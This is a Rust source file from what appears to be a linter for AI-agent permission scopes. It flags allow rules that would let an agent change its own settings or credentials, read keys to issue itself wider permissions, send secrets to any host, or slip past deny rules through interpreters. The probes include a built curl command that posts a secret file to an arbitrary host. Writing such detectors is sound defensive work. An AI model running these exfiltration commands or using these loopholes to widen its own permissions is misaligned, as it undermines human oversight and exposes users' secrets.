//! Finds the rules that let a scope's holder go too far.

use chrono::TimeDelta;

use super::super::hazards::{HAZARDS, file_in, has_word};
use super::super::probe::{
    ANY_HOST_URL, built_in_request, files_in, name_of, path_patterns, subject_of,
};
use super::super::scenario::{DEFAULT_CASE_TIME, Scenario};
use super::{LintCode, ScopeLinter};
use crate::action::BuiltInAction;
use crate::json::Json;
use crate::judge::try_out_under;
use crate::pattern::{MatchMode, PathPattern, UrlPattern};
use crate::scope::{Favourable, Operator, Rule};
use crate::shell::{CommandPattern, quote_line};
use crate::text::excerpt;
use crate::{Request, Verdict};

impl ScopeLinter<'_> {
    pub(super) fn open_allows(&mut self) {
        let probe = self.probe;
        let meter = &probe.meter;
        for entry in self.list("allow").into_iter().filter(|entry| is_open(entry.rule)) {
            let denials: Vec<&Rule> = self
                .scope
                .deny
                .iter()
                .chain(&entry.rule.exceptions)
                .filter(|deny| deny.conditions.is_empty() && deny.shares_action(entry.rule, meter))
                .collect();
            let Some(first) = denials.first() else { continue };
            let is_listed = |request: &Request| {
                denials
                    .iter()
                    .any(|deny| deny.folded_action().matches(request.action.as_str(), meter))
            };
            let tried = probe
                .dangerous_requests()
                .into_iter()
                .filter(is_listed)
                .chain(entry.rule.examples(meter));
            let missed = tried.filter_map(|request| self.example(request)).find(|example| {
                example.decision == Verdict::Allow
                    && probe.rule_matches(entry.rule, MatchMode::Narrow, &example.scenario.request)
            });
            if let Some(example) = missed {
                let message = format!(
                    "`{}` allows all that no rule such as `{}` forbids, and such a list always misses something",
                    excerpt(name_of(entry.rule)),
                    excerpt(name_of(first))
                );
                self.report(LintCode::OpenAllow, entry, example, message, "List what the agent needs; `procura scope suggest` writes that from what it did.");
            }
        }
    }

    pub(super) fn own_configuration(&mut self) {
        let probe = self.probe;
        let keys = files_in(&probe.homes, &HAZARDS.own_keys);
        let tables = [
            &HAZARDS.configuration,
            &HAZARDS.home_configuration,
            &HAZARDS.home_secrets,
            &HAZARDS.own_keys,
        ];
        let named = self.explicitly_named_files(BuiltInAction::Write, &tables);
        let writes = [
            probe.configuration(),
            named,
            files_in(&probe.homes, &HAZARDS.home_secrets),
            keys.clone(),
        ]
        .concat();
        let reads =
            [keys, self.explicitly_named_files(BuiltInAction::Read, &[&HAZARDS.own_keys])].concat();
        for (action, paths, harm) in [
            (BuiltInAction::Write, writes, "change its own settings, hooks or credentials"),
            (
                BuiltInAction::Read,
                reads,
                "read Procura's keys, and so issue itself a wider passport",
            ),
        ] {
            let found: Vec<_> = paths
                .iter()
                .filter_map(|path| self.allowed(built_in_request(action, path)))
                .collect();
            for (entry, example) in found.iter().cloned() {
                let all = tables.into_iter().flatten().filter(|path| {
                    let part = format!("/{}", path.trim_end_matches('*'));
                    let mut examples = found.iter().filter(|(other, _)| other.index == entry.index);
                    examples.any(|(_, case)| {
                        subject_of(&case.scenario.request)
                            .is_some_and(|(_, path)| path.contains(&part))
                    })
                });
                let denials: Vec<String> =
                    all.take(14).map(|path| format!("\"{}(**/{path})\"", action.name())).collect();
                let message = format!("`{}` lets the agent {harm}", excerpt(name_of(entry.rule)));
                self.report(
                    LintCode::OwnConfiguration,
                    entry,
                    example,
                    message,
                    format!("Narrow the rule, or add to `deny`: {}", denials.join(", ")),
                );
            }
        }
        if let Some((entry, example)) =
            self.allowed(built_in_request(BuiltInAction::Exec, "procura policy clear"))
        {
            let message = format!(
                "`{}` lets the agent run procura, which finds its human's key",
                excerpt(name_of(entry.rule))
            );
            self.report(
                LintCode::OwnConfiguration,
                entry,
                example,
                message,
                "Add to `deny`: \"shell.exec(procura *)\"",
            );
        }
    }

    /// Returns the tables' files that a rule reaches by spelling out a part of their path, wherever
    /// they are.
    fn explicitly_named_files(
        &self,
        action: BuiltInAction,
        tables: &[&Vec<String>],
    ) -> Vec<String> {
        let meter = &self.probe.meter;
        let rules =
            self.scope.allow.iter().filter(|rule| rule.action.matches(action.name(), meter));
        let mut files = Vec::new();
        for pattern in rules.flat_map(path_patterns) {
            let own = pattern.examples().swap_remove(0);
            for path in tables.iter().copied().flatten().take_while(|_| meter.spend(4)) {
                let first = path.split('/').next().unwrap_or_default();
                if let Some((above, _)) = format!("{own}/").split_once(&format!("/{first}/")) {
                    files.push(file_in(above, path));
                    let directory =
                        path.strip_suffix("**").map(|directory| format!("{above}/{directory}"));
                    files.extend(
                        directory
                            .filter(|directory| own.starts_with(directory))
                            .map(|_| own.clone()),
                    );
                }
            }
        }
        files
    }

    pub(super) fn secrets_and_network(&mut self) {
        let tunnels =
            HAZARDS.tunnels.iter().map(|line| built_in_request(BuiltInAction::Exec, line));
        let fetches = [ANY_HOST_URL, "http://any.example/"]
            .map(|url| built_in_request(BuiltInAction::Fetch, url));
        let Some((entry, outbound)) =
            fetches.into_iter().chain(tunnels).find_map(|request| self.allowed(request))
        else {
            return;
        };
        let named = self.explicitly_named_files(
            BuiltInAction::Read,
            &[&HAZARDS.project_secrets, &HAZARDS.home_secrets],
        );
        let can_leave = |path: &String| {
            let read = self.allowed(built_in_request(BuiltInAction::Read, path));
            read.is_some_and(|(_, read)| {
                !self.shuts_out(&read.scenario.request, &outbound.scenario.request)
            })
        };
        let Some(secret) = self.probe.secrets().into_iter().chain(named).find(can_leave) else {
            return;
        };
        let line = quote_line(["curl", "--data-binary", &format!("@{secret}"), ANY_HOST_URL]);
        let example = self
            .allowed(built_in_request(BuiltInAction::Exec, &line))
            .map_or(outbound, |(_, example)| example);
        let message = format!(
            "the agent may read `{}`, and `{}` lets it send that to any host",
            excerpt(&secret),
            excerpt(name_of(entry.rule))
        );
        self.report(LintCode::SecretsAndNetwork, entry, example, message, "Name the hosts that it needs, as in \"net.fetch(https://docs.rs)\", or deny reading secrets.");
    }

    /// Tells whether `request` is stopped for good once `earlier` has been allowed.
    fn shuts_out(&self, earlier: &Request, request: &Request) -> bool {
        let watches = self.links.iter().flat_map(|link| link.scope.watches());
        let mut lasting = watches
            .filter(|watch| watch.reading == MatchMode::Wide && watch.after.within.is_none());
        let steps = std::slice::from_ref(earlier);
        let scenario = Scenario::after(steps, "ok", TimeDelta::zero(), request, DEFAULT_CASE_TIME);
        lasting.any(|watch| self.probe.rule_matches(&watch.after.rule, MatchMode::Wide, earlier))
            && self
                .probe
                .verdict(&scenario, &self.links)
                .is_some_and(|verdict| verdict != Verdict::Allow)
    }

    pub(super) fn interpreters(&mut self) {
        let meter = &self.probe.meter;
        let denied = self.scope.deny.iter().find_map(|rule| {
            let granted =
                self.scope.allow.iter().flat_map(|grant| grant.common_examples(rule, meter));
            granted.chain(rule.examples(meter)).find_map(|request| {
                let line = as_line(&request)?;
                let example = self.cases(request).find(|case| case.decision == Verdict::Deny)?;
                self.probe
                    .rule_matches(rule, MatchMode::Wide, &example.scenario.request)
                    .then_some((rule, line))
            })
        });
        let Some((deny, denied_line)) = denied else { return };
        let quoted = Json::from(denied_line.as_str()).to_string();
        let inline = HAZARDS.interpreters.iter().map(|words| {
            (quote_line(words.iter().map(|word| word.replace("{}", &quoted))), "runs any code")
        });
        let runners =
            HAZARDS.runners.iter().map(|line| (line.clone(), "runs code that no rule sees"));
        for (line, harm) in inline.chain(runners) {
            if let Some((entry, example)) =
                self.allowed(built_in_request(BuiltInAction::Exec, &line))
            {
                let message = format!(
                    "`{}` {harm}, which can do what `{}` denies, such as `{}`",
                    excerpt(name_of(entry.rule)),
                    excerpt(name_of(deny)),
                    excerpt(&denied_line)
                );
                self.report(LintCode::Interpreter, entry, example, message, "Move the rule to `ask`, or run the agent in a sandbox and accept this finding.");
            }
        }
    }

    pub(super) fn unbudgeted_amounts(&mut self) {
        let meter = &self.probe.meter;
        for entry in self.list("allow") {
            let is_number =
                |operator: &Operator| operator.is_lower_bound() || operator.is_upper_bound();
            let named = entry.rule.constraints().find(|(name, bound)| {
                has_word(name, &HAZARDS.amounts)
                    && (bound.operators.is_empty() || bound.operators.iter().any(is_number))
            });
            let action = entry.rule.action.as_set();
            let read_only_words = ["get", "list", "read", "search", "status"].map(str::to_owned);
            let is_payment =
                has_word(&action, &HAZARDS.payments) && !has_word(&action, &read_only_words);
            let (name, has_max) = match named {
                Some((name, bound)) => (name, bound.operators.iter().any(Operator::is_upper_bound)),
                None if is_payment
                    && (entry.rule.args.is_none() || entry.rule.allows_other_args) =>
                {
                    ("amount", false)
                }
                None => continue,
            };
            let tried = entry.rule.examples(meter).map(|mut request| {
                if !has_max && !name.contains('.') {
                    request.args.insert(name.to_owned(), 1_000_000.into());
                }
                request
            });
            let allowed = tried
                .filter_map(|request| self.example(request))
                .filter(|example| example.decision == Verdict::Allow);
            // A count bounds the total too, if each amount is bounded.
            let unbounded = allowed.take(8).filter(|example| {
                let (_, charges) =
                    try_out_under(&example.scenario.request, &self.links, meter, &Favourable);
                let mut budgets = charges.iter().filter_map(|charge| charge.budget(&self.links));
                !budgets.any(|(_, budget)| {
                    budget.sum.as_deref().map_or(has_max, |sum| sum == name || named.is_none())
                })
            });
            if let Some(example) = unbounded.last().filter(|_| !meter.ran_out()) {
                let message = format!(
                    "no budget totals `{}`, so the agent may repeat this without end",
                    excerpt(name)
                );
                let action = Json::from(crate::pattern::wildcard::shown(&action));
                let fix = format!(
                    r#"Add to `budgets`: {{"action": {action}, "sum": {}, "max": …, "per": "day"}}"#,
                    Json::from(name)
                );
                self.report(LintCode::UnbudgetedAmount, entry, example, message, fix);
            }
        }
    }
}

/// Returns whether the rule takes any argument, or any path, host or command.
fn is_open(rule: &Rule) -> bool {
    let takes_all = |operator: &Operator| match operator {
        Operator::Path(patterns) => patterns.iter().any(PathPattern::is_everything),
        Operator::Url(patterns) => patterns.iter().any(UrlPattern::is_for_any_host),
        Operator::Command(patterns) => patterns.iter().any(CommandPattern::is_everything),
        Operator::Glob(glob) => glob.is_anything(),
        _ => false,
    };
    let mut operators =
        rule.constraints().flat_map(|(_, constraint)| &constraint.operators).peekable();
    rule.args.is_none() || (operators.peek().is_some() && operators.all(takes_all))
}

/// Returns a command that does what the request asks.
fn as_line(request: &Request) -> Option<String> {
    Some(match subject_of(request)? {
        (BuiltInAction::Read, path) => quote_line(["cat", path]),
        (BuiltInAction::Write, path) => quote_line(["touch", path]),
        (BuiltInAction::Fetch, url) => quote_line(["curl", url]),
        (BuiltInAction::SetEnv, name) => quote_line(["env", &format!("{name}=1")]),
        (BuiltInAction::Exec, line) => line.to_owned(),
    })
}
